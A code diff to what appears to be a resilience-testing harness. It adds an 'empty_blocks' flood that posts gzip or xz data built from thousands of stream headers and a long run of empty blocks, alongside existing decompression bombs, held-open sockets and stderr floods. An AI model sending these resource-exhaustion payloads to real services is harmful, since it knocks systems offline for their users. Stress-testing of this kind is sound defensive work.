@@ -110,6 +110,18 @@ def wide_windows(number):
     post(wide_streams()[number % 4] + word(number).encode())
 
 
+def empty_blocks(number):
+    """Thousands of stream headers, in gzip or xz, that all lead into one long run of empty blocks."""
+    if number % 2:
+        header = bytes.fromhex("1f8b0800000000000003")
+        entry, empty = bytes.fromhex("000a00f5ff") + header, bytes.fromhex("0208208000")
+    else:
+        header, block = bytes.fromhex("fd377a585a000000ff12d941"), bytes.fromhex("0200210100000000372797d6")
+        entry = block + bytes.fromhex("01001c78") + header + block + bytes.fromhex("0100004100000000")
+        empty = block + bytes(4)
+    post(gzip.compress(header + entry * 2_000 + empty * 150_000 + word(number).encode()))
+
+
 def leave_open(start):
     held.append(socket.create_connection((API, 80)))
     with contextlib.suppress(OSError):
@@ -157,6 +169,7 @@ FLOODS = {
         lambda n: post(bomb(n % 2 == 1) + word(n).encode()),
         lambda: post(base64.b64encode(gzip.compress(PROSE[:4096] + SECRET))),
     ),
+    "empty_blocks": (empty_blocks, lambda: post(SECRET)),
     "windows": (wide_windows, lambda: post(SECRET)),
     "unfinished": (lambda n: leave_open(UNFINISHED[n % 4]), lambda: leave_open(head(MIB) + SECRET)),
     "output": (lambda _: sys.stderr.buffer.write(PROSE), lambda: os.write(2, PROSE[:8192] + SECRET + b"\n")),
